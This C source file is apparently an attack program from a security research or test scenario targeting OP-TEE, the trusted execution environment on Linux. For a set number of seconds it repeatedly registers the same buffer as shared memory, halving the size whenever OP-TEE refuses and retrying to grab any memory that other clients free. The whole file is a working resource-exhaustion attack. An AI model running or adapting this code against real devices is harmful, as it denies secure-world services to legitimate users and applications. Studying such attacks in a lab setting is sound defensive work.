/* drain LARGEST_PAGES SECONDS: registers shared memory with OP-TEE, in halving sizes as it refuses,
 * and then keeps trying, so as to take anything that someone else frees. */
#include <linux/tee.h>
#include <stdbool.h>
#include <sys/ioctl.h>
#include <sys/resource.h>
#include <tee_client_api.h>

#include "../../../scenarios/victim/optee/client.h"

enum { PAGE_BYTES = 4096, PAUSE_US = 20000, MOST_FILES = 65536 };

int main(int count, char *words[])
{
    if (count != 3)
        return 2;
    size_t pages = strtoul(words[1], NULL, 10);
    uint64_t end_us = clock_us(CLOCK_MONOTONIC) + strtoul(words[2], NULL, 10) * US_PER_S;
    TEEC_Context context;
    require(TEEC_InitializeContext(NULL, &context), "reach OP-TEE");
    require(setrlimit(RLIMIT_NOFILE, &(struct rlimit){MOST_FILES, MOST_FILES}), "hold files");
    void *buffer = aligned_alloc(PAGE_BYTES, pages * PAGE_BYTES);
    require(!buffer, "find memory");

    while (clock_us(CLOCK_MONOTONIC) < end_us) {
        /* OP-TEE's record of a registration grows with its pages, which may be the same ones. */
        struct tee_ioctl_shm_register_data wish = {.addr = (uintptr_t)buffer,
                                                   .length = pages * PAGE_BYTES};
        bool registered = ioctl(context.fd, TEE_IOC_SHM_REGISTER, &wish) >= 0;
        SAY("payload: register", "pages=%zu refused=%d", pages, !registered);
        if (!registered && pages > 1)
            pages /= 2;
        else if (registered == (pages > 1))
            sleep_until(clock_us(CLOCK_MONOTONIC) + PAUSE_US);
    }
    free(buffer);
    return 0;
}
